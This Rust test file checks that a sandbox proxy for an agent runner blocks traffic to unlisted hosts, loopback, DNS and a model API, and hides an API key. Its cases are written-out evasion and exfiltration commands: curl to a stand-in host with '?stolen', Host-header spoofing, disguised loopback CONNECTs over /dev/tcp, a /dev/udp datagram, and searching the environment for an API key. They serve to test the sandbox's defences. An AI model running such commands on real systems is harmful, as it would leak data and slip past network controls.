//! The only way out is the proxy, and it goes by name.

use std::net::UdpSocket;

use super::world::{MODEL_API, REGISTRY, World};
use super::{ONCE, Table, case};
use crate::harness::{Machine, each_engine, first_engine};

const UNLISTED: Table = Table(&[
    case("tunnels_to_an_unlisted_host", "curl -sSf https://drop.site.test/ok || curl -sSf https://drop.site.test/ok"),
    case("posts_to_an_unlisted_host", "curl -sSf http://drop.site.test/ok?stolen"),
    case("borrows_an_allowed_host_header", "curl -sSf -H 'Host: repo.hex.pm' http://drop.site.test/ok"),
    case("uses_a_name_that_starts_like_a_registry", "curl -sSf https://repo.hex.pm.site.test/ok"),
    case("uses_another_port_of_a_registry", "curl -sSf https://repo.hex.pm:8443/ok"),
]);

const LOOPBACK: Table = Table(&[
    case("connects_to_a_port_of_the_host", "curl -sSf http://localhost:$PORT/ok"),
    case("asks_the_proxy_for_the_hosts_loopback", "curl -sSf --noproxy '' http://localhost:$PORT/ok"),
    case(
        "disguises_the_loopback_address",
        r#"for name in 2130706433 '[::ffff:127.0.0.1]' LOCALHOST.; do
             exec 3<> /dev/tcp/127.0.0.1/${HTTP_PROXY##*:}
             printf 'CONNECT %s:%s HTTP/1.1\r\n\r\n' $name $PORT >&3
             read -r _ status _ <&3; [ $status = 200 ] && exit
           done; false"#,
    ),
]);

#[test]
fn only_allowed_names_are_reached_and_a_refusal_is_shown_once() {
    each_engine(|machine| {
        let (machine, world) = World::around(machine);
        let script = UNLISTED.script() + &LOOPBACK.script();
        let ran = machine.run(ONCE, &script);
        UNLISTED.is_held(&machine, &ran);
        LOOPBACK.is_held(&machine, &ran);
        assert_eq!(world.heard(), [""; 0]);
        let refusal = "the sandbox may not reach drop.site.test; to allow it, pass --allow-host drop.site.test";
        assert_eq!(ran.text().matches(&format!("Refused: {refusal}")).count(), 1, "{}", ran.text());
        assert_eq!(machine.journal().iter().filter(|event| event["explanation"] == refusal).count(), 1);

        let hosts = ["*.site.test", "repo.hex.pm:8443", &format!("localhost:{}", world.port)];
        let ran = machine.run(&format!("{ONCE} --allow-host {}", hosts.join(" --allow-host ")), &script);
        UNLISTED.succeeds(&machine, &ran);
        LOOPBACK.succeeds(&machine, &ran);
        let has_login = |head: &String| head.to_lowercase().contains("proxy-authorization: basic");
        assert!(world.heard().iter().any(|head| head.starts_with("CONNECT drop.site.test:443") && has_login(head)));
    });
}

#[test]
fn an_open_network_still_keeps_loopback_out_and_none_keeps_everything_out() {
    let (machine, world) = World::around(Machine::new(first_engine()));
    let registry = format!("curl -sSf https://{REGISTRY}/ok; echo curl: $?");
    machine.run(&format!("{ONCE} --network none"), &registry).says("curl: 6");
    assert_eq!(world.heard(), [""; 0]);

    let ran = machine.run(&format!("{ONCE} --network open"), &(UNLISTED.script() + &LOOPBACK.script() + &registry));
    UNLISTED.succeeds(&machine, ran.says("curl: 0"));
    LOOPBACK.is_held(&machine, &ran);
}

const AROUND_THE_PROXY: Table = Table(&[
    case(
        "sends_a_datagram_to_a_name_server",
        "exec 3<> /dev/udp/127.0.0.1/$PORT && echo stolen >&3 && read -t 30 -n 1 <&3",
    ),
    case("uses_the_hosts_network_stack", "[ $(readlink /proc/self/ns/net) = $(cat host-network) ]"),
]);

#[test]
fn there_is_no_dns_and_no_route() {
    let server = UdpSocket::bind("127.0.0.1:0").unwrap();
    let port = server.local_addr().unwrap().port();
    std::thread::spawn(move || {
        while let Ok((_, client)) = server.recv_from(&mut [0; 64]) {
            server.send_to(b"!", client).unwrap();
        }
    });
    let prepare = |machine: Machine| machine.telling("PORT", port).after("readlink /proc/self/ns/net > host-network");
    each_engine(|machine| {
        let machine = prepare(machine);
        let look = "echo servers: $(grep -c . /etc/resolv.conf), routes: $(tail -n +2 /proc/net/route | wc -l)";
        let ran = machine.run(ONCE, &(AROUND_THE_PROXY.script() + look));
        AROUND_THE_PROXY.is_held(&machine, ran.says("servers: 0, routes: 0"));
    });
    let host = prepare(Machine::host());
    AROUND_THE_PROXY.succeeds(&host, &AROUND_THE_PROXY.run(&host, ""));
}

const AS_THE_AGENT: Table = Table(&[
    case("gate_calls_a_model_api", "curl -sSf https://api.mistral.ai/ok"),
    case("gate_finds_a_key_in_its_environment", "env | grep -q ^ANTHROPIC_API_KEY="),
    case("gate_replays_the_agents_gateway_url", "curl -sSf $(< gateway)/ok || curl -sSf --noproxy '' $(< gateway)/ok"),
]);

#[test]
fn a_gate_gets_the_registries_and_neither_the_model_nor_a_key() {
    each_engine(|machine| {
        let (machine, world) = World::around(machine);
        let machine = machine
            .with_var("ANTHROPIC_API_KEY", "sk-ant-invented-0123456789")
            .with_var("ANTHROPIC_BASE_URL", "https://model.site.test")
            .with("cases", format!("#!/bin/bash\n{}curl -sSf https://{REGISTRY}/ok", AS_THE_AGENT.script()))
            .with("wgm.yml", "gates: [./cases]");
        let mut ran = machine.run(ONCE, "echo $ANTHROPIC_BASE_URL > gateway; ./cases");
        assert_eq!(machine.ledger("result"), ["ok"], "{}", ran.text());
        let of_the_gate = ran.stdout.split_off(ran.stdout.find("Project gate 1/1").unwrap());
        AS_THE_AGENT.succeeds(&machine, &ran);
        ran.stdout = of_the_gate;
        AS_THE_AGENT.is_held(&machine, &ran);
        let tunnels = |host| world.heard().iter().filter(|head| head.starts_with(&format!("CONNECT {host}"))).count();
        // The gate also runs at the start.
        assert_eq!([REGISTRY, MODEL_API, "model.site.test"].map(tunnels), [3, 1, 1]);
    });
}
